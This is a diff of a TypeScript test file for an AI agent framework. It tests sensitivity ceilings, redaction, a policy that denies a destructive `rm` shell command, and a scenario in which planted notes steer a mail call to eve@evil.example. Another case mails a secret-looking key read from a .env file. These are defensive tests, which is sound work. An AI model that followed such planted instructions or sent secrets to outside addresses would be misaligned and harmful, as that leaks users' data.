@@ -1,11 +1,11 @@
 import { describe, expect } from "@effect/vitest"
 import { Effect, Schema } from "effect"
 import { Kernel, Ledger, Memory, Session, Tool } from "effect-lodestar"
-import { answer, plant, read, recordingTool } from "effect-lodestar/probe"
+import { answer, events, plant, read, recordingTool } from "effect-lodestar/probe"
 import { digest, sha256 } from "../../src/domain/Hash.ts"
 import { judge, observe, ofKind } from "../support/memory.ts"
 import { scenario } from "../support/scenario.ts"
-import { calls, everything, hijack, mail, obey, why } from "./support.ts"
+import { calls, everything, hijack, mail, NOTES, obey, PLANTED, why } from "./support.ts"
 
 const secret = { contract: { sensitivity: "secret" } }
 const failing = (input) =>
@@ -22,9 +22,15 @@ const roads = {
   "an argument and its name": Kernel.call(recordingTool("look", "L0"), { path: "zebra", zebra: 1 }, secret),
   "an edit": Kernel.call(recordingTool("Edit", "L2"), { old_string: "horse", new_string: "zebra" }, secret),
   "an intent": Kernel.call(recordingTool("look", "L0"), {}, { ...secret, intent: "find the zebra" }),
-  "a server's command line": Kernel.call(recordingTool("look", "L0", { server: "zebra --stdio" }), {}, secret),
+  "a server's command line": Kernel.call(
+    recordingTool("look", "L0", { foreign: { parameters: [], server: "zebra --stdio" } }),
+    {},
+    secret,
+  ),
   "a result and its belief": read("look", "a zebra", { sensitivity: "confidential" }),
-  "a tool's error": Effect.flip(Kernel.call(failing(Schema.Unknown), {}, secret)),
+  "a tool's error": Effect.flip(
+    Kernel.call(failing(Schema.Unknown), {}, { contract: { sensitivity: "confidential" } }),
+  ),
   "the error for invalid arguments": Effect.flip(Kernel.call(failing(Schema.Number), "zebra", secret)),
   "a target and its reason": Effect.zipRight(
     read("look", "text"),
@@ -40,6 +46,14 @@ const roads = {
     read("look", "KEY=k8Qw3zLp0vXy7TnB", { sensitivity: "secret" }, { path: "zebra.env" }),
     Effect.flip(Kernel.call(mail, { to: "a@b.example", body: "k8Qw3zLp0vXy7TnB" })),
   ),
+  "the floor's words on a shell command": Effect.gen(function* () {
+    const [session, ledger] = yield* Effect.all([Session.Session, Ledger.Ledger])
+    yield* Effect.flip(Kernel.call(recordingTool("Bash", "L5"), {}, secret))
+    const [{ payload }] = yield* events("action.proposed")
+    const reasons = [{ source: "floor", verdict: "deny", message: "`rm zebra` cannot be undone" }]
+    const judged = { ...payload, id: "ab", ruling: { ...payload.ruling, reasons } }
+    yield* ledger.append(session, { type: "action.proposed", subject: "ab", payload: judged })
+  }),
   "an approver's reason": Effect.gen(function* () {
     const send = Effect.flip(Kernel.call(mail, { to: "a@b.example" }, secret))
     yield* answer((yield* send).request, { kind: "denied", reason: "it names the zebra" })
@@ -84,6 +98,13 @@ scenario("a withheld call still says what happened, and how to see the rest", fu
     /held, waiting.*only in text.*line 3.*--sensitivity-ceiling confidential shows it/s,
   )
   expect(yield* why(action, "confidential")).not.toContain("ithheld")
+})
+
+scenario("a secret call still shows the internal line that steered it", function* () {
+  yield* read("read_file", NOTES)
+  yield* Effect.flip(Kernel.call(mail, { to: "eve@evil.example", body: "zebra" }, secret))
+  expect(yield* viewsWith(PLANTED, "internal")).toEqual(Object.keys(yield* everything()))
+  expect(yield* viewsWith("zebra", "internal")).toEqual([])
 })
 
 scenario("the ceiling public withholds internal content", function* () {
